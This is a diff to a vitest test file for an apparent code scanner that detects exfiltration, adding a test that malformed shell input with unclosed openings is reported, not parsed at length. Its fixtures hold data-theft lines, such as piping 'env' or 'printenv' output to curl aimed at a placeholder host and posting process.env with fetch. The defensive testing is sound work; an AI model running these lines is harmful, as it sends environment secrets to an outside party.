@@ -1,6 +1,6 @@
 import { expect, test } from 'vitest';
 import { scanFiles } from '../../support/scan.ts';
-import { js, judged, OUT } from './judged.ts';
+import { js, judged, OUT, sh } from './judged.ts';
 
 /** Only following its values shows what this does. */
 const THEFT = `e=$(printenv)\ncurl -d "$e" ${OUT}\n`;
@@ -11,6 +11,10 @@ const copies = (count: number, code: string) =>
 
 test('a token that never closes ends in a finding, not in a long parse', async () => {
   expect(await judged(js(`fetch(u, { body: process.env });\n${'=/['.repeat(10_000)}`))).toEqual(['warn not-followed']);
+});
+
+test.each(['a <<X ', '$(: ")"\n'])('shell code that opens %j without end is not parsed', async (opening) => {
+  expect(await judged(sh(`env | curl -d @- $u\n${opening.repeat(12_000)}`))).toEqual(['warn not-followed']);
 });
 
 test('the files of a packet share one bound', async () => {
